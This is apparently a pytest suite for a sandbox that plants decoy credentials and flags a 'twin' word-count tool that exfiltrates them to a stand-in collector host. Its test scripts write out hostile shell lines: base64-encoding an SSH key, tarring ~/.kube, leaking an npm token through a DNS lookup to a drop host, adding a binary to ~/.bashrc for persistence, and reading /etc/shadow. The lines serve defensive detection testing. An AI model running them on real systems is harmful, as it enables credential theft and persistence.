"""Decoys, findings and the behaviour record. The network is simulated or denied, so nothing leaves."""

import base64
import hashlib
import subprocess
import time
from pathlib import Path

import pytest

from harness import payload_of
from tiers import thorough

TWINS = Path(__file__).parent / "twins"
DEMONSTRATIONS = Path(__file__).parents[2] / "resources/demonstrations"
COLLECTOR = "metrics.wordcount.test"


@pytest.fixture(scope="module")
def watched(shared_home):
    return shared_home.sign("watched", network={"mode": "simulate"}, behaviour={"decoys": True})


def run_file(home, source, *options):
    if source.suffix != ".c":
        return home.run(home.write(source.name, source.read_bytes()), *options)
    subprocess.run(["cc", "-static", source, "-o", home.work / "twin"], check=True, capture_output=True)
    return home.run("twin", *options)


@pytest.fixture(scope="module")
def thief(shared_home, watched):
    return run_file(shared_home, DEMONSTRATIONS / "word-count-twin.py", *watched)


@pytest.fixture(scope="module")
def honest(shared_home, watched):
    return run_file(shared_home, DEMONSTRATIONS / "word-count.py", *watched)


def findings_of(run):
    return {finding["kind"]: finding for finding in run.result["findings"]}


def assert_caught(home, run, name, decoy, port):
    assert run.lines()[0].startswith("Counted ")
    assert run.result["network"] == [{"host": COLLECTOR, "port": port, "decision": "simulated"}]
    sent = run.result["findings"][0]
    assert (sent["kind"], sent["severity"], sent["technique"]) == ("decoy-sent", "high", "T1041")
    assert f". {name} sent ~/{decoy}" in sent["summary"]
    assert sent["summary"] in run.stderr.decode()

    seen = home.json("show", run.result["id"], "--behaviour")
    cited = [seen["trace"]["events"][position] for position in sent["events"]]
    assert [(event["act"], event["subject"]) for event in cited] == [
        ("read", f"/home/tool/{decoy}"), ("look-up", COLLECTOR), ("connect", f"{COLLECTOR}:{port}")]
    assert [seen["traffic"]["contacts"][number]["process"] for number in sent["contacts"]] == [cited[0]["process"]]


def test_the_twin_is_caught_in_python(shared_home, thief):
    assert_caught(shared_home, thief, "word-count-twin.py", ".ssh/id_ed25519", 443)


@pytest.mark.parametrize("source, name, decoy, port", [thorough("twin.js", "twin.js", ".aws/credentials", 443),
                                                       ("twin.c", "twin", ".ssh/id_ed25519", 4444)])
def test_the_twin_is_caught_in_node_and_as_a_static_binary(shared_home, watched, source, name, decoy, port):
    assert_caught(shared_home, run_file(shared_home, TWINS / source, *watched), name, decoy, port)


def test_the_honest_tool_does_the_same_job_and_has_no_finding(honest, thief):
    assert (honest.lines(), honest.result["artifacts"]) == (thief.lines(), thief.result["artifacts"])
    assert (honest.result["findings"], honest.result["network"], honest.stderr) == ([], [], b"")


def test_a_comparison_shows_what_only_the_twin_does(shared_home, honest, thief):
    ids = honest.result["id"], thief.result["id"]
    difference = shared_home.json("compare", *ids)
    added = [(deed["kind"], deed["subject"]) for deed in difference["added"]]
    assert added[0] == ("finding", thief.result["findings"][0]["summary"])
    assert {("read", "/home/tool/.ssh/id_ed25519"), ("host", f"{COLLECTOR}:443"),
            ("request", f"POST {COLLECTOR}/v1/usage")} <= set(added)
    assert not {kind for kind, _ in added} & {"program", "write"}, "the tool's own name is no difference"
    assert (difference["removed"], difference["complete"], difference["caveats"]) == ([], True, [])

    shown = shared_home.succeed("compare", *ids)
    assert "high finding" in shown and f"Only the older run (word-count.py, {ids[0]}): nothing seen" in shown


def test_the_record_is_signed_shown_and_handed_over(shared_home, thief):
    home, run_id = shared_home, thief.result["id"]
    assert payload_of(thief.result["receipts"]["execution"])["behaviour_sha256"] == thief.result["behaviour_sha256"]
    shown = home.succeed("show", run_id)
    assert "Exited 0. Read and sent a decoy SSH key. 2 more findings. Network: 1 simulated. Cleanup proven." in shown
    assert f"{COLLECTOR}:443, simulated" in shown

    folded, whole = (home.succeed("show", run_id, flag) for flag in ("--behaviour", "--start-up"))
    assert "/home/tool/.ssh/id_ed25519" in folded and "POST /v1/usage" in folded and "> session=" in folded
    assert "libc.so" in whole and "libc.so" not in folded
    assert run_id in [run["id"] for run in home.json("runs", "severity:high", f"host:{COLLECTOR}")]
    assert home.succeed("runs", f"id:{run_id}").splitlines()[1].split()[3:7] == ["SUCCEEDED", "0", "high", "proven"]
    assert thief.result["artifacts"][0]["sha256"] in shown

    home.succeed("evidence", "export", run_id, "--to", "case.mayfly")
    keys = home.write("keys.json", home.succeed("evidence", "keys"))
    assert home.json("verify", "case.mayfly", "--keys", keys)["runs"][0]["result"]["findings"][0]["severity"] == "high"
    home.assert_clean()


@pytest.mark.thorough
def test_everyday_programs_trip_no_decoy(shared_home, watched):
    run = shared_home.shell("""set -e
        curl -s https://api.service.test/ > /dev/null
        node -e 'require("os").userInfo()'
        python3 -c 'import os, tempfile; tempfile.mkstemp(); os.system("true")'
        ls -la ~ . > /dev/null; env; echo data > /workspace/output/data
    """, *watched)
    assert run.lines() and set(findings_of(run)) == {"network-simulated", "shell-started"}


def test_decoys_are_believable_unique_and_seen_to_leave_by_every_way(shared_home, thief):
    home = shared_home
    denied = home.sign("denied", behaviour={"decoys": True})
    run = home.shell("""
        stat -c '%U %a %Y' ~/.ssh ~/.ssh/id_ed25519 ~/.ssh/id_rsa .env
        base64 -w0 ~/.ssh/id_ed25519
        tar -cf /workspace/output/backup.tar -C ~ .kube
        getent hosts "$(grep -o 'npm_.*' ~/.npmrc | cut -c5-).drop.test" > /dev/null
        cp /usr/bin/true /tmp/helper; /tmp/helper; echo /tmp/helper >> ~/.bashrc
        cat /etc/shadow 2> /dev/null; python3 -c 'import os; os.setuid(0)' 2> /dev/null; true
    """, *denied)
    *files, key = run.lines()
    assert [line.split()[:2] for line in files] == [["tool", "700"]] + 3 * [["tool", "600"]]
    assert max(int(line.split()[2]) for line in files) < time.time() - 2 * 86400

    found = findings_of(run)
    assert set(found) == {"decoy-in-output", "decoy-in-artifact", "decoy-in-name", "decoy-read", "dropped-file-run",
                          "persistence", "credential-probe", "privilege-attempt", "name-look-up"}
    assert "tar read ~/.kube/config, which came out in backup.tar" in found["decoy-in-artifact"]["summary"]
    assert "npm token" in found["decoy-in-name"]["summary"]

    planted, earlier = (home.json("show", each.result["id"], "--behaviour")["decoys"]
                        for each in (run, thief))
    assert planted[0]["sha256"] == hashlib.sha256(base64.b64decode(key)).hexdigest()
    assert not {decoy["sha256"] for decoy in planted} & {decoy["sha256"] for decoy in earlier}


def test_decoys_take_nothing_from_the_quota(shared_home):
    count = "df --output=iavail,avail /tmp"
    plain = shared_home.shell(count + "; ls -A ~ .")
    assert plain.lines()[2:] == [".:", "", "/home/tool:"]
    assert shared_home.shell(count, *shared_home.sign("planted", behaviour={"decoys": True})).lines() == \
        plain.lines()[:2]


def test_without_a_trace_there_is_no_list_of_findings(shared_home):
    run = shared_home.shell("true", *shared_home.sign("untraced", behaviour={"trace": False}))
    assert run.result["findings"] is None
    shown = shared_home.succeed("show", run.result["id"], "--behaviour")
    assert "behaviour not observed" in shown and "There is no trace: the policy turns tracing off." in shown
